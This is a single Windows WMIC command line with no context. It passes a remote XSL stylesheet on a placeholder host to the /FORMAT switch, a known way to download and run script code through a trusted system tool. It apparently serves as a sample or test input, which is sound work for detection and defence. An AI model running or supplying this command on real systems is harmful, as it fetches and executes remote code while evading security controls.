wmic os get /FORMAT:"https://example.net/absent.xsl"
